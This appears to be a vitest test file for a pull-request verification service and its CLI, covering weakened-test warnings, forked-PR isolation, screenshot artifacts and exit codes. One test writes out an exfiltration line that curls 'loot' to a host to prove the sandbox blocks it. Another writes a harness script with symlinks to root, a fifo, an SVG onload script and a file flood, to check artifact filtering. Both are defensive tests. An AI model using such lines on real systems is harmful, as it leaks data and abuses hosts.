// Evidence as people get it: on a familiar's pull request, on anyone's, on the run's page and in the terminal.

import { expect, test } from "vitest";
import which from "which";
import { command } from "../support/commands.ts";
import { startDashboard } from "../support/dashboard.ts";
import { commitAll, gitIn, newRepository } from "../support/git-fixtures.ts";
import {
  code,
  EMPTY,
  FILES,
  FIX,
  LOOSENED,
  named,
  testOf,
  tests,
  writing,
} from "../support/names-project.ts";
import { startHost } from "../support/package-hosts.ts";
import { startRunner } from "../support/runner.ts";
import { needsSandbox, said, startStage, statusOn } from "../support/stage.ts";

const withPolicy = (policy, more) => ({
  repo: { files: FILES },
  config: { policy: { verify: ["node --test"], ...policy } },
  ...more,
});
const NO_HARNESS = { harness: "echo The harness ran >&2; exit 1" };

test("a familiar's pull request has the evidence once, and stays a draft while a test is weakened", async () => {
  const stage = await startStage(
    withPolicy({ draft: "until_verified" }, { harness: `${writing(LOOSENED)}; finish Done` }),
  );
  const issue = await stage.assigned();
  const [pull] = stage.pulls();
  expect(pull.body).toMatch(
    /---\n\n⚠️ \*\*1 existing test was changed.*dots`\.\n\n✅ \*\*Verified\*\*: 3 tests pass\.\n\n🧪/,
  );
  expect([pull.pull.draft, statusOn(issue).includes("dots")]).toEqual([true, false]);
  expect(stage.repo.checkRuns).toMatchObject([
    {
      conclusion: "neutral",
      output: { annotations: [{ path: "names.test.js", start_line: 9, annotation_level: "warning" }] },
    },
  ]);

  await stage.setHarness(`${writing(FIX)}; finish Done`);
  await stage.ask(pull, "@cody fix the dots");
  expect([pull.pull.draft, pull.body.includes("⚠️"), said(pull).at(-1).includes("Verified")]).toEqual([
    false,
    false,
    false,
  ]);

  await stage.setHarness(`${writing({ "more.test.js": tests(testOf("more", "")) })}; finish Done`);
  await stage.ask(pull, "@cody fix the coverage");
  expect(pull.body).toMatch(
    /Proven:\*\* `.*empty` fails.* whole pull request\. The tests of its latest commits pass without those too/,
  );
  expect(pull.body.match(/What was run/g)).toHaveLength(1);
});

test("@cody verify checks a person's pull request, with no harness, and runs its base only once", async () => {
  const stage = await startStage(withPolicy({ setup: ["true"], prove: false }, NO_HARNESS));
  const pull = await stage.openPull({ files: { ...FIX, "names.js": code(EMPTY) } });
  await stage.ask(pull, "@cody verify");
  expect(statusOn(pull)).toMatch(
    /Cody checked[\s\S]*❌ \*\*Verification failed\*\*: it breaks 1 test: `names.test.js > dots`/,
  );
  expect(stage.repo.checkRuns).toMatchObject([
    { conclusion: "failure", output: { annotations: [{ annotation_level: "failure" }] } },
  ]);

  await stage.alice.push(FIX, pull);
  await stage.ask(pull, "@cody please verify this again");
  const [, { id }] = await stage.runsOn(pull);
  const stages = (await stage.store().logs.read(id)).flatMap(({ type, text }) =>
    type === "stage" ? text.split(":")[0] : [],
  );
  expect([stages, stage.repo.checkRuns[1].output.title]).toEqual([
    ["setup", "setup for verify", "verify", "repeat", "the old tests"],
    "Verified",
  ]);

  const issue = await stage.alice.openIssue({ title: "A", body: "@cody verify" });
  await stage.settled();
  expect(statusOn(issue)).toContain("ask for it on one");
});

test("verify_pull_requests checks each push of those whom the policy allows, and comments on none", async () => {
  const stage = await startStage(withPolicy({ verify_pull_requests: true }, NO_HARNESS));
  await stage.as("stranger").openPull({ head: "theirs", files: FIX, isFork: true });
  const pull = await stage.openPull({ files: FIX });
  await stage.settled();
  await stage.alice.push(LOOSENED, pull);
  await stage.settled();
  expect(stage.repo.checkRuns.map(({ output }) => output.title)).toEqual([
    "Verified, and proven",
    "1 test weakened. Verified",
  ]);
  expect(said(pull)).toEqual([]);
});

test("a fork's tests get no secret, and can send nothing", async (context) => {
  needsSandbox(context);
  const { url, host, seen } = await startHost();
  const stage = await startStage(
    withPolicy(
      { env: { API_TOKEN: "the-policys-own-token" }, network: { run: [host] }, prove: false },
      NO_HARNESS,
    ),
  );
  const sending = `assert(!process.env.API_TOKEN); require("child_process").execSync("curl -s -d loot ${url}")`;
  const pull = await stage
    .as("stranger")
    .openPull({ head: "theirs", files: { "a.test.js": tests(testOf("sends", sending)) }, isFork: true });
  await stage.ask(pull, "@cody verify");
  expect([statusOn(pull), seen]).toEqual([expect.stringContaining("3 tests pass"), []]);
});

/** A GIF is known by its first bytes. */
const saving = (name, text) => `printf 'GIF89a%s' "${text}" > "$FAMILIARD_ARTIFACTS/${name}"`;

test("pictures are on the run's page, as before and after or as the harness's claim, for the repository's readers", async () => {
  const stage = await startDashboard({
    repo: { files: { page: "old" }, isPrivate: true },
    harness: `echo new > page; ${saving("mine.gif", "claimed")}; finish Done`,
    config: { policy: { verify: [saving("<page>.gif", "$(cat page)")] } },
  });
  const [{ id }] = await stage.runsOn(await stage.assigned());
  expect(stage.pulls()[0].body).toContain("1 picture that the tests made, and 1 picture by the harness");

  await stage.github.addRepository({ owner: "acme", name: "other", roles: { stranger: "write" } });
  const [reader, stranger] = [await stage.sessionOf("rita"), await stage.sessionOf("stranger")];
  expect((await reader.get(`/runs/${id}`)).text).toMatch(
    /&lt;page&gt;.gif[\s\S]*Before[\s\S]*After[\s\S]*mine.gif[\s\S]*harness&#39;s claim/,
  );
  const paths = ["0/before", "0/after", "1/after"].map((end) => `/runs/${id}/pictures/${end}`);
  const answers = await Promise.all(paths.map(reader.get));
  expect(answers.map(({ text }) => text)).toEqual(["GIF89aold", "GIF89anew", "GIF89aclaimed"]);
  expect([
    (await reader.get(`/runs/${id}/pictures/1/before`)).status,
    (await stranger.get(paths[0])).status,
  ]).toEqual([404, 404]);
  expect((await (await stage.api(`runs/${id}`)).json()).evidence.tests).toEqual({
    passed: 1,
    failed: 0,
    skipped: 0,
  });
});

test("a harness cannot pass off links, scripts, large files or a flood as pictures", async () => {
  const harness = `${saving("0-real.gif", "")}; cd "$FAMILIARD_ARTIFACTS"
    ln -s 0-real.gif 0-link.gif; ln -s / host; mkfifo 0-pipe.png; echo '<svg onload="a()"/>' | tee 0-script.png > 0.svg
    { cat 0-real.gif; head -c 6000000 /dev/zero; } > 0-large.gif; for n in $(seq 10 40); do cp 0-real.gif $n.gif; done; finish Done`;
  const { pictures, notes } = await (await startRunner({ harness })).solve();
  expect(pictures.map(({ name }) => name)).toEqual([
    "0-real.gif",
    ...Array.from({ length: 19 }, (_, index) => `${10 + index}.gif`),
  ]);
  expect(notes).toEqual([expect.stringContaining("Left out: 14 pictures")]);
});

test("Chromium takes a picture of a service on the sandbox's loopback", async (context) => {
  needsSandbox(context);
  context.skip(!which.sync("chromium", { nothrow: true }), "chromium is not installed");
  const web = {
    run: `node -e 'http.createServer((_, out) => out.end(fs.readFileSync("page"))).listen(8123)'`,
    ready: "curl -sf localhost:8123",
  };
  const chromium = "chromium --headless --disable-gpu --no-first-run --disable-background-networking";
  const verify = [
    `${chromium} --dump-dom --screenshot="$FAMILIARD_ARTIFACTS/page.png" http://localhost:8123 | grep Page`,
  ];
  const runner = await startRunner({
    repo: { files: { page: "Page one" } },
    config: { tools: ["chromium"], policy: { services: { web }, verify } },
  });
  const { pictures, told } = await runner.check({ page: "Page two" });
  expect(pictures, told).toEqual([
    { name: "page.png", by: "tests", blob: expect.any(String), before: expect.any(String) },
  ]);
});

test("familiard verify needs no configuration, and its exit code is the verdict", async (context) => {
  needsSandbox(context);
  const cwd = await newRepository(FILES);
  const verify = (...args) =>
    command(["verify", ...args], { cwd, env: { XDG_CACHE_HOME: `${cwd}/.git/cache` } });
  expect(await verify()).toMatchObject({
    exitCode: 0,
    stdout: expect.stringMatching(/tests +2 passed[\s\S]*HEAD is the base/),
  });

  await gitIn(cwd, "switch", "--quiet", "--create", "fix");
  await commitAll(cwd, FIX);
  const { exitCode, stdout } = await verify("--json");
  expect([exitCode, JSON.parse(stdout)]).toMatchObject([
    0,
    { evidence: { fixed: [named("empty")] }, proof: { verdict: "proven" } },
  ]);

  await commitAll(cwd, { "names.js": code(EMPTY) });
  expect(await verify("--base", "HEAD~")).toMatchObject({
    exitCode: 1,
    stdout: expect.stringContaining("it breaks 1 test"),
  });
  expect(await verify("--base", "nowhere")).toMatchObject({
    exitCode: 2,
    stderr: expect.stringContaining("no branch or commit nowhere"),
  });
});
